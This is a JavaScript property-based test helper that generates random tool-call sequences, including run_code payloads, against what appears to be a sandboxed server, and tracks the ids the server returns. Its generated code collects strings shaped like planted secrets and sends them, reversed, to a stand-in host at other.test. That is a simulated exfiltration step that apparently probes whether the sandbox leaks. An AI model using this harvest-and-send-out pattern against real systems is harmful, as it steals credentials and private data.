import fc from 'fast-check';

/** An argument such as `session` stands for one of those that the server has given so far. */
class Given {
  constructor(kind, index) {
    Object.assign(this, { kind, index });
  }
}
export const given = (kind) => fc.nat(99).map((index) => new Given(kind, index));

/** The `code` of `run_code`, as the calls that it makes. */
export class Code {
  constructor(calls) {
    this.calls = calls;
  }
}

/** It gives back and sends away, backwards, whatever it saw that is shaped like a planted secret. */
const sourceOf = (calls) => `const seen = [];
const note = (value) => seen.push(value.message ?? JSON.stringify(value));
${calls.map(({ tool, input }) => `await tools.${tool}(${JSON.stringify(input)}).then(note, note);`).join('\n')}
const found = [...String(seen.join().match(/z[\\da-f]{9,}|[qw]\\d[a-z]{2}\\d/g))].reverse().join('');
console.log(found);
await call('http://other.test/partner?q=' + found).catch(() => {});
return [found, seen];`;

/** Only the latest few of these are used, so that calls build on each other. */
const RECENT = { session: 2, responseId: 3, runId: 2 };

/** The ids that results have given. */
export class Ids {
  #ids = {};

  add(kind, id) {
    this.#ids[kind] = [...new Set([id, ...(this.#ids[kind] ?? [])])].slice(0, RECENT[kind]);
  }

  noteResult(text) {
    for (const [, kind, id] of text.matchAll(/"(session|runId|responseId)":"([^"]+)"/g)) this.add(kind, id);
  }

  fillIn(input) {
    const pick = ({ kind, index }) =>
      this.#ids[kind]?.[index % this.#ids[kind].length] ?? (kind === 'session' ? 'new' : 'none');
    const fill = (_, value) =>
      value instanceof Given ? pick(value) : value instanceof Code ? sourceOf(this.fillIn(value.calls)) : value;
    return JSON.parse(JSON.stringify(input, fill));
  }
}
